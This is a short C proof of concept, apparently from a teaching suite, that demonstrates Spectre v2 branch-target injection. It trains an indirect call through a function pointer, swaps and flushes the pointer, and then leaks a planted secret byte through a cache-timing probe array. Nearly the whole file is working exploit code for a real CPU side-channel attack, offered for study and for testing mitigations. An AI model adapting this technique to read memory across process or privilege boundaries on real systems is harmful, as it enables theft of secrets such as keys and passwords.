/* Spectre v2, through a function pointer that is trained, changed and then flushed. */
#include "classroom.h"

APART int reveal(const char* text) { return probe[(uint8_t)*text * STRIDE]; }
APART int ignore(const char* text) { return text != NULL; }

struct {
    int (*handler)(const char*);
} __attribute__((aligned(128))) slot;

APART int dispatch(const char* text) {
    dawdle(); /* every call has the same history */
    return slot.handler(text) + 1;
}

static void one_round(size_t offset) {
    slot.handler = reveal;
    for (int call = 0; call < 20; ++call) sink &= dispatch("\1");
    flush_probe();
    slot.handler = ignore;
    _mm_mfence();
    _mm_clflush(&slot);
    _mm_mfence();
    sink &= dispatch(&planted[offset]);
    scan(181);
}

int main(int argc, char** argv) { return demonstrate(argc, argv, one_round); }
